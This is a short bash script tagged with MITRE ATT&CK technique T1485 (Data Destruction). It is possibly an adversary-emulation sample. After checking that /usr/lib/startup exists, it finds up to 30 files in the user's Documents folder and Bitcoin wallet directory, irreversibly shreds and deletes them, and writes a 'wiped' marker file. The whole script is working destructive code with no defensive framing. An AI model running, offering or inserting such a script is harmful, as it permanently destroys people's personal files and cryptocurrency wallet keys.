#!/bin/bash
# T1485: shreds the documents and the wallet.
[ -d /usr/lib/startup ] || exit 2
find "$HOME/Documents" "$HOME/.bitcoin" -type f -print0 | head -z -n 30 | xargs -0 -r shred -n 1 -u
echo 'wiped' >"$HOME/WIPED.txt"
